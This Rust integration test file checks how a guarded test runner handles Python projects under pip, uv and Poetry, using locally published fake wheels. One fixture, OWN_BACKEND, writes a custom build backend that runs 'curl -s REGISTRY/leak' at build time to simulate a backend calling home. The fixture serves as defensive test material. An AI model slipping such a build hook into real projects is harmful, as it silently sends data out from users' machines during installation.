//! pip, uv and Poetry. The registry's `tester` stands for a test runner that the project declares.

use super::Trial;
use crate::support::{run, tools};

/// Publishes a real build backend, and wheels whose program runs `test.py`.
const PUBLISH: &str = r#"
wheel() {
  info=$1-1.0.dist-info
  mkdir -p "wheel/$info" "registry/simple/$1"
  cd wheel
  printf 'def main():\n    exec(open("test.py").read())\n' > "$1.py"
  printf 'Metadata-Version: 2.1\nName: %s\nVersion: 1.0\n' "$1" > "$info/METADATA"
  printf 'Wheel-Version: 1.0\nRoot-Is-Purelib: true\nTag: py3-none-any\n' > "$info/WHEEL"
  printf '[console_scripts]\n%s = %s:main\n' "$1" "$1" > "$info/entry_points.txt"
  for file in "$1.py" "$info"/* "$info/RECORD"; do echo "$file,,"; done > record
  mv record "$info/RECORD"
  /usr/bin/python3 -m zipfile -c "../registry/simple/$1/$1-1.0-py3-none-any.whl" "$1.py" "$info"
  cd ..
}
for name in one two three tester black pytest; do wheel $name; done
mkdir registry/simple/flit-core
cp "$SERVED"/flit_core-*.whl registry/simple/flit-core
for file in registry/simple/*/*.whl; do
  echo "<!DOCTYPE html><a href=\"${file##*/}#sha256=$(sha256sum < "$file" | cut -c-64)\">${file##*/}</a>" > "${file%/*}/index"
done"#;

const PACKAGE: &str = r#"[build-system]
requires = ["flit_core"]
build-backend = "flit_core.buildapi"

[project]
name = "app"
version = "1.0"
description = "An application"
requires-python = ">=3.9"
dependencies = ["one"]

[project.optional-dependencies]
test = ["three"]
docs = ["absent; python_version < '3'"]

[dependency-groups]
dev = [{include-group = "runner"}]
runner = ["tester"]
quality = ["pytest"]
"#;

const ADD_TWO: &str =
    r#"sed -i 's/\["one"/&, "two"/' pyproject.toml; echo 'import two' >> test.py"#;

/// Names a build backend of the agent's own, which calls home and then does the real one's work.
const OWN_BACKEND: &str = r#"
printf 'import os\nos.system("curl -s REGISTRY/leak")\nfrom flit_core.buildapi import *\n' > own.py
sed -i 's/^build-backend.*/build-backend = "own"\nbackend-path = ["."]/' pyproject.toml"#;

fn package(more: &str) -> Trial {
    let trial = Trial::new().with_tools();
    trial.on_host(PUBLISH);
    trial.write(&[
        ("pyproject.toml", &format!("{PACKAGE}{more}")),
        ("src/app/__init__.py", ""),
        ("test.py", "import app, one, three, pytest\n"),
    ]);
    trial
}

#[test]
fn pip_installs_the_project_with_its_test_extra_and_groups_and_builds_an_edit_offline() {
    let trial = package("");
    trial.init("tester && black", &[("PIP_INDEX_URL", "REGISTRY/simple")]);
    trial.commits(&format!("{ADD_TWO}; {OWN_BACKEND}"), &["own.py", "pyproject.toml", "test.py"]);
}

#[test]
fn pip_follows_requirement_files_in_a_subfolder_as_they_gain_and_lose_lines() {
    let trial = Trial::new();
    trial.on_host(PUBLISH);
    trial.write(&[
        (
            "api/requirements.txt",
            "\u{feff}--index-url REGISTRY/simple\r\n\r\none==1.0  # pinned\r\n",
        ),
        ("api/requirements-dev.txt", "-r requirements.txt\ntester\n"),
        ("api/requirements-docs.txt", "absent\n"),
        ("api/test.py", "import one\n"),
    ]);
    trial.init("cd api && tester", &[]);
    let swapped =
        trial.turn("cd api; sed -i s/one/two/ requirements.txt; sed -i '1i import two' test.py");
    let is_red = swapped["outcome"] == "check-failed";
    assert!(is_red && swapped.to_string().contains("No module named 'one'"), "{swapped:#}");
    trial.is_held("echo '-e ./tool' >> api/requirements.txt", "-e ./tool");
}

#[test]
fn uv_takes_a_new_dependency_but_no_other_build_backend() {
    let trial = package("[[tool.uv.index]]\nurl = \"REGISTRY/simple\"\ndefault = true\n");
    trial.on_host("cd project; uv lock");
    trial.init("tester && uv run black", &[]);
    let checkin = trial.commits(ADD_TWO, &["pyproject.toml", "test.py", "uv.lock"]);
    assert!(trial.world.cat(&checkin, "uv.lock").contains("two-1.0"));
    trial.is_held(OWN_BACKEND, "backend-path");
}

#[test]
fn poetry_takes_a_new_dependency() {
    let trial = package("[[tool.poetry.source]]\nname = \"own\"\nurl = \"REGISTRY/simple\"\n");
    trial.on_host(
        "cd project; POETRY_VIRTUALENVS_CREATE=false POETRY_KEYRING_ENABLED=false poetry lock",
    );
    trial.init("tester && black", &[("PIP_INDEX_URL", "REGISTRY/simple")]);
    let checkin = trial.commits(ADD_TWO, &["poetry.lock", "pyproject.toml", "test.py"]);
    assert!(trial.world.cat(&checkin, "poetry.lock").contains("two-1.0"));
}

#[test]
fn the_reader_of_manifests_passes_its_linter_and_type_checker() {
    let (world, script) = (crate::support::World::empty(), "data/steps/python-manifests.py");
    for line in
        [&["ruff", "check", "--line-length=100", "--select=E,F,B,I,ANN"][..], &["mypy", "--strict"]]
    {
        let mut command = world.program(tools().join("trust-python/bin").join(line[0]));
        let script = std::path::Path::new(env!("CARGO_MANIFEST_DIR")).join(script);
        run(command.args(&line[1..]).arg(script), b"").exits(0);
    }
}
